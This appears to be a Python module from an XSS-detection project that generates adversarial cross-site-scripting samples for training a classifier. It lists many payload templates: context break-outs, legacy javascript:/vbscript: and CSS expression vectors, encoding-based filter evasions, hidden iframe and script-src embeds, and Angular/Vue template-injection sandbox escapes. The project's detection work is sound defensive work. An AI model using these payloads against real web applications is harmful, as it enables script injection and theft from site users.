"""Plain attempts at an attack that Chromium alone cannot confirm."""

from xssguard.learn.adversary import scripts, vectors, words
from xssguard.learn.adversary.choices import Choices
from xssguard.learn.adversary.pieces import Piece, Role, literal
from xssguard.learn.adversary.vocabulary import names
from xssguard.verdict import Context

Attempt = tuple[Context, list[Piece]]

_PROBE_EXITS = (
    *((Context.ATTRIBUTE, mark) for mark in ('">', '">', "'>", "'\">", "\"'>", '"/>', "'\"()&%>")),
    *((Context.BARE_ATTRIBUTE, mark) for mark in (">\"'>", ">", "/>", ">>")),
    (Context.COMMENT, "\"'-->"),
    (Context.RAW_TEXT, '"></title>'),
    (Context.RAW_TEXT, "'\"></textarea>"),
    (Context.SCRIPT_STRING, '";</script>'),
    (Context.SCRIPT_STRING, "'\"</script>"),
    (Context.CSS, '"></style>'),
)
_PROBE_TAGS = ("h1", "b", "i", "u", "s", "marquee", "img", "svg", "iframe", "plaintext", "script")
_OLD_MARKUP = (
    '<img src="javascript:{e}">',
    "<img {source}=javascript:{e}>",
    '<{t} background="javascript:{e}">',
    '<bgsound src="javascript:{e}">',
    '<input type="image" src="javascript:{e}">',
    "<video poster=javascript:{e}>",
    '<link rel="stylesheet" href="javascript:{e}">',
    '<meta http-equiv="refresh" content="0;url=javascript:{e}">',
    '<base href="javascript:{e}//">',
    '<math href="javascript:{e}">{w}</math>',
    "<isindex type=image action=javascript:{e}>",
    "<a href='vbscript:{f}({n})'>{w}</a>",
    "<script language=vbscript>{f} {n}</script>",
    "<script for=window event=onload>{e}",
    '<br size="&{{{e}}}">',
    '<{t} style="{css}">',
    "<{t} style='{css}'>{w}</{t}>",
    "<style>{t}{{{css}}}</style>",
    "<style>@import'javascript:{e}';</style>",
    "<!--[if gte IE 4]><script>{e}</script><![endif]-->",
    '<?import namespace="t" implementation="#default#time2"><t:set to="&lt;script&gt;{e}">',
    '<xml id="{w}"><![CDATA[<img src="javascript:{e}">]]></xml>',
    '<x:script xmlns:x="http://www.w3.org/1999/xhtml">{e}</x:script>',
    "<img src=`x`onerror=`{e}`>",
    "<scr<script>ipt>{e}</scr</script>ipt>",
    "<scr\0ipt>{e}</scr\0ipt>",
    "+ADw-script+AD4-{e}+ADw-/script+AD4-",
    "¼script¾{e}¼/script¾",
    "＜script＞{e}＜/script＞",
    "<script>{e}",
    '<meta http-equiv="refresh" content="{n};url={u}">',
    "data:text/html,{w}<script>{e}",
    "[{w}](javascript:{e})",
)
_OLD_STYLES = (
    "width:expression({e})",
    "{w}:expression({e})",
    "color:expr/*{w}*/ession({e})",
    "top:\\65 xpression({e})",
    "background:url(javascript:{e})",
    "background-image:url('javascript:{e}')",
    "list-style-image:url(vbscript:{f}({n}))",
    "behavior:url({u}.htc)",
    "-moz-binding:url({u}.xml#{w})",
    "-o-link:'javascript:{e}';-o-link-source:current",
)
_OLD_SCHEMES = ("vbscript:", "livescript:", "mocha:", "jscript:", "view-source:javascript:")
_REMOTE = (
    ("iframe", "src", "", ""),
    ("iframe", "src", "width=0 height=0", ".html"),
    ("frameset frame", "src", "", ""),
    ("object", "data", "", ".swf"),
    ("object", "data", "type=text/x-scriptlet", ".html"),
    ("embed", "src", "allowscriptaccess=always", ".swf"),
    ("embed", "src", "", ".svg"),
    ("iframe", "src", "", "/"),
    ("iframe", "src", "", ".php"),
    ("embed", "code", "", ""),
    ("object", "codebase", "", ""),
    ("object param", "value", "name=movie", ".swf"),
    ("object param", "value", "name=src", ""),
    ("applet", "code", "", ".class"),
    ("layer", "src", "", ".html"),
    ("isindex", "action", "", ""),
    ("isindex", "action", "type=image", "/"),
    ("portal", "src", "", ""),
    ("link", "href", "rel=import", ""),
    ("base", "href", "", "/"),
    ("script", "src", "", ".js"),
)
_PRESENTATION = (
    *(f"{side}={size}" for side in ("width", "height") for size in (1, 300, 640, 1000, "100%")),
    *("frameborder=0", "scrolling=no", "name=main", "id=view", "style=border:0", "align=top"),
    *("type=text/html", "type=application/x-shockwave-flash", "type=image/svg+xml"),
)
_TEMPLATES = (
    "{{{{constructor.constructor({s})()}}}}",
    "{{{{ constructor.constructor({s})() }}}}",
    "{{{{$on.constructor({s})()}}}}",
    "{{{{$eval.constructor({s})()}}}}",
    "{{{{_c.constructor({s})()}}}}",
    "{{{{_openBlock.constructor({s})()}}}}",
    "{{{{[].pop.constructor({s})()}}}}",
    "{{{{toString.constructor.prototype.charAt=[].join;$eval({s})}}}}",
    "{{{{'{w}'.constructor.prototype.charAt=''.valueOf;$eval({s})}}}}",
    "{{{{{w}={{}}.__proto__;{w}.constructor.constructor({s})()}}}}",
    "{{{{{h}}}}}",
    "[[constructor.constructor({s})()]]",
    '<{t} ng-app ng-init="constructor.constructor({s})()">',
    '<input autofocus ng-focus="$event.view.{f}({n})">',
    '<{t} v-html="_c.constructor({s})()">',
    '<{t} @click="$event.view.{f}({n})">',
    '<{t} x-data x-init="{h}">',
    '<{t} data-bind="html:{h}">',
)


def _fill(template: str, c: Choices) -> str:
    holes = {
        "e": scripts.expression(c),
        "h": scripts.hostile_expression(c),
        "s": scripts.quoted(f"{scripts.marker(c)}({words.number(c)})", c),
        "f": scripts.marker(c),
        "n": words.number(c),
        "w": words.word(c),
        "u": words.url(c),
        "t": c.choice(("div", "p", "table", "td", "body", "span", "a")),
        "source": c.choice(("src", "dynsrc", "lowsrc")),
    }
    return template.format(css=c.choice(_OLD_STYLES).format_map(holes), **holes)


def _probe(c: Choices) -> Attempt:
    context, way_out = c.pick("probe-exit", _PROBE_EXITS)
    tag = c.choice((c.choice(_PROBE_TAGS), c.choice(_PROBE_TAGS), words.token(c)))
    pieces = vectors.element(tag, vectors.attributes("src" if tag in ("img", "iframe") else "", c))
    if c.chance(0.6):
        text = c.choice((words.word(c), words.token(c), words.number(c)))
        pieces += [literal(text), *vectors.closing(tag)]
    lead = c.choice(("", "", words.word(c), words.number(c)))
    return context, [literal(lead + way_out), *pieces]


def _old_browser(c: Choices) -> Attempt:
    kind = c.pick("old", range(8))
    if kind == 0:
        return Context.URL, [Piece(Role.CODE, scripts.call(c), c.choice(_OLD_SCHEMES))]
    if kind == 1:
        lead = c.choice(("", "red;", "0;"))
        return Context.CSS, [literal(lead + _fill(c.pick("old-style", _OLD_STYLES), c))]
    if kind <= 3:
        handler = vectors.handler(c.pick("legacy-event", names("legacy_events")), c)
        tag = c.choice((c.choice(names("elements")), "marquee", "body", "xml", "keygen"))
        return Context.HTML, vectors.element(tag, handler)
    lead = c.choice(("", "", "", '">', "'>"))
    markup = _fill(c.pick("old-markup", _OLD_MARKUP), c)
    return Context.ATTRIBUTE if lead else Context.HTML, [literal(lead + markup)]


def _remote_content(c: Choices) -> Attempt:
    path, name, others, ending = c.pick("remote", _REMOTE)
    source = vectors.attribute(name, vectors.plain_value(words.url(c, ending), c))
    before, after = (
        vectors.attributes(" ".join(c.sample(_PRESENTATION, c.choice((0, 0, 1, 2, 3)))), c)
        for _ in range(2)
    )
    pieces = vectors.element(path, [*before, *source, *vectors.attributes(others, c), *after])
    if c.chance(0.5):
        pieces += vectors.closing(path.split()[-1])
    lead = c.choice(("", "", '">', "'>", "'\">", ">"))
    return Context.ATTRIBUTE if lead else Context.HTML, [literal(lead), *pieces]


def _client_template(c: Choices) -> Attempt:
    return Context.CLIENT_TEMPLATE, [literal(_fill(c.pick("template", _TEMPLATES), c))]


ATTEMPTS = {
    "probe": _probe,
    "old-browser": _old_browser,
    "remote-content": _remote_content,
    "client-template": _client_template,
}
